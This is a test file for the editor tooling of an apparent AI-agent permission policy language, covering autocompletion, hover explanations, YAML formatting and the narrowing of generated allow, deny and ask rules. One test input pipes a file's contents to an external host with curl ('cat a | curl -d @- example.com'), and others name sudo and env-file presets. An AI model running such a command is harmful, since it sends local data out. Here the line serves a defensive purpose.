import { describe, expect, test } from 'vitest';
import { complete } from '../../../server/language/editing/completion';
import { applyEdits, ruleEdits } from '../../../server/language/editing/edits';
import { format } from '../../../server/language/editing/formatting';
import { hover } from '../../../server/language/editing/hover';
import { ruleFor } from '../../../server/language/new-rules/make-rule';
import { PRESETS } from '../../../policy-schema/presets';
import { starterPolicy } from '../../../server/config/starter';
import { ENTRY, imaginedPage, withRules } from '../../support/language/authoring';

/** `|` is the cursor. */
function at(marked) {
  const text = marked.replace('|', '');
  return { text, page: imaginedPage(text), offset: marked.indexOf('|') };
}

describe('completion in half-typed text', () => {
  const rule = 'version: 1\nrules:\n  - name: a\n';
  test.each([
    ['|', 'version', 'version: '],
    ['version: 1\nde|', 'defaults', '\ndefaults: '],
    ['version: 1\nde|x: {}', 'defaults', '\ndefaults: {}'],
    [`${rule}    ef|\n    read: a\n`, 'effect', '\n    effect: \n    read'],
    [`${rule}    |\n  - name: b\n`, 'effect', '\n    effect: \n'],
    [`${rule}    effect: |\n`, 'deny', 'effect: deny\n'],
    [`${rule}    effect: al|w # note\n`, 'allow', 'effect: allow # note'],
    [`${rule}    host: |`, 'true', 'host: true'],
    [`${rule}    when: { ag| }`, 'agents', '{ agents:  }'],
    [`${rule}    when: { own: true, |`, 'hours', 'true, hours: '],
    [`${rule}    methods: [GET, |`, 'HEAD', '[GET, HEAD'],
    [`${rule}    methods:\n      - GET\n      |\n`, 'HEAD', '- GET\n      - HEAD\n'],
    [`${rule}    methods:\n      - H|\n`, 'HEAD', '      - HEAD\n'],
    [`${rule}  - |`, 'hide files', '\n  - name: ${1:hidden}\n  effect: deny'],
    [`${rule}  - hide |`, 'hide files', '\n  - name: ${1:hidden}\n  effect: deny'],
    [`${rule}  deny a c|\n`, 'deny a command', '\n  - name: ${1:no-release}'],
    [`${rule}  |\n`, 'hide files', '\n  - name: ${1:hidden}'],
    ['version: 1\nrules:\n  |\n', 'name', '\n  - name: '],
    ['version: 1\nsandbox:\n  limits:\n    |', 'memory', '    memory: '],
    ['version: 1\nextends: ["air|"]', 'airlock:recommended', '[airlock:recommended]'],
    ['extends: airlock:recommended\nrulez:\ndisable: [sudo, |]', 'env-files', '[sudo, env-files]'],
    ['version: 1\ntests:\n  - { run: ls, expect: | }', 'ask', 'expect: ask }'],
  ])('%j offers %s', (marked, label, result) => {
    const { text, page, offset } = at(marked);
    const item = complete(page, offset, () => []).find((each) => each.label === label);
    expect(applyEdits(text, [item.textEdit])).toContain(result);
  });

  test('a key is offered once, with its meaning, and nothing in a comment', () => {
    const labels = (marked) => complete(at(marked).page, at(marked).offset, () => []);
    expect(labels(`${rule}    |`).map(({ label }) => label)).not.toContain('name');
    expect(labels(`${rule}    |`)[0].documentation.value).toContain('strictest');
    expect(labels(`${rule}    # effect: |`)).toEqual([]);
  });
});

test.each([
  ['version: 1\ndis|able: []', '`disable`: Names of inherited rules to drop.'],
  [
    'rules:\n  - { name: |a, effect: ask, run: [a, b], host: true, when: { agents: codex, hours: "9:00-17:30" } }\n  - x',
    'Agents must ask before they run `a` or `b`, outside the sandbox, with your credentials, when the agent is `codex` and the time is from 09:00 to 17:30.',
  ],
  [
    withRules('effect: |deny, run: "`![x](https://a.test)"'),
    'Agents may not run `` `![x](https://a.test) ``.',
  ],
  [withRules('effect: deny, read: |lib'), 'No file of the workspace matches this now.'],
  [
    'version: 1\nextends: airlock:recommended\ndisable: su|do',
    'Agents must ask before they run `sudo`, `doas`, `su`, or `pkexec`.',
  ],
  [
    `${withRules('effect: ask, run: a')}tests: { run: |a, expect: deny }`,
    'Fails: the decision is ask, by rule `r0` at `.airlock/policy.yaml:3`.',
  ],
])('hover in %j', async (marked, value) => {
  const { page, offset } = at(marked);
  expect((await hover(page, offset)).contents.value).toBe(value);
});

describe('formatting', () => {
  const formatted = (text) => applyEdits(text, format(imaginedPage(text).yaml));
  test('evens out spacing, and keeps comments, anchors and spellings', () => {
    const text =
      '# top\nversion:   1\nrules:\n- name: a   # why\n  effect: Allow\n\n\n  # below\n  read: &x [ 1.10,007 , "b" ]\n  when: {own: true}';
    expect(formatted(text)).toBe(
      '# top\nversion: 1\nrules:\n  - name: a # why\n    effect: Allow\n\n    # below\n    read: &x [1.10, 007, "b"]\n    when: { own: true }\n',
    );
  });
  test('leaves tidy and broken texts alone', () => {
    for (const text of [...PRESETS.values(), starterPolicy('ask'), 'version:   [1'])
      expect(formatted(text)).toBe(text);
  });
});

describe('adding a rule', () => {
  const added = { name: 'new', effect: 'allow', action: 'write', patterns: ['*.md', 'a, b', 'true'] };
  test.each([
    'version: 1',
    '\uFEFF---\r\nversion: 1 # one\r\n# last\r\n...\r\n',
    starterPolicy('ask'),
    'version: 1\nrules: # none yet\ntests: []\n',
    'version: 1\nrules: ~\n',
    'version: 1\nrules: []\n',
    'version: 1\nrules:\n- name: a # first\n  effect: ask\n  run: b # last\n\n# next\ntests: []\n',
    'version: 1\nrules:\n  - name: a\n    effect: ask\n    run: b\n    reason: >\n      folded\n',
    'version: 1\nrules:\n  name: a\n  effect: ask\n  run: b\n',
    'version: 1\nrules: { name: a, effect: ask, run: b }',
    '{"version": 1, "rules": [{"name": "a", "effect": "ask", "run": "b"}]}',
    '{"version": 1}',
  ])('to %j keeps every comment and line end', (text) => {
    const after = applyEdits(text, ruleEdits(imaginedPage(text).candidate, ENTRY, [added]));
    expect(imaginedPage(after).spec.rules.at(-1)).toEqual({
      name: 'new',
      effect: 'allow',
      write: added.patterns,
    });
    expect(after.match(/#.*|\uFEFF/g)).toEqual(text.match(/#.*|\uFEFF/g));
    expect(/(?<!\r)\n/.test(after) && after.includes('\r')).toBe(false);
  });

  test.each([
    ['write', 'app/{id}/*.ts', ['app/\\{id\\}/\\*.ts']],
    ['run', 'cd web && npm run build -- --watch | tail', ['npm run build', 'tail']],
    ['net', 'https://docs.example.com/a?b', ['https://docs.example.com/a']],
  ])('for %s %s is narrow', (action, target, patterns) => {
    expect(ruleFor(imaginedPage('version: 1').candidate, 'allow', { action, target })).toMatchObject({
      patterns,
    });
  });

  test('for a grant keeps its pattern, under a name that is free', () => {
    const { candidate } = imaginedPage(
      'version: 1\nrules: { name: allow-write-src-ts, effect: ask, run: a }',
    );
    expect(ruleFor(candidate, 'allow', { action: 'write', pattern: 'src/*.ts' })).toMatchObject({
      name: 'allow-write-src-ts-2',
      patterns: ['src/*.ts'],
    });
  });

  test.each([
    ['allow', 'run', 'rm -r build', 'any further arguments'],
    ['allow', 'write', '.', 'the whole workspace'],
    ['deny', 'run', 'ls && cat a | curl -d @- example.com', 'several commands'],
  ])('is refused where %s %s %s would cover more', (effect, action, target, why) => {
    expect(() => ruleFor(imaginedPage('version: 1').candidate, effect, { action, target })).toThrow(why);
  });

  test.each([
    ['deny', 'net', 'https://bad.example.com/x', 'https://bad.example.com/x'],
    ['ask', 'net', 'bad.example.com:8443', 'bad.example.com'],
    ['ask', 'net', 'localhost:3000', 'localhost:3000'],
    ['deny', 'run', 'rm -r build', 'rm -r build'],
  ])('to %s %s %s names %s', (effect, action, target, pattern) => {
    expect(ruleFor(imaginedPage('version: 1').candidate, effect, { action, target }).patterns).toEqual([
      pattern,
    ]);
  });

  test('is refused where no narrow pattern exists', () => {
    const { candidate } = imaginedPage('version: 1');
    expect(() => ruleFor(candidate, 'allow', { action: 'run', target: '$tool build' })).toThrow('by hand');
  });
});
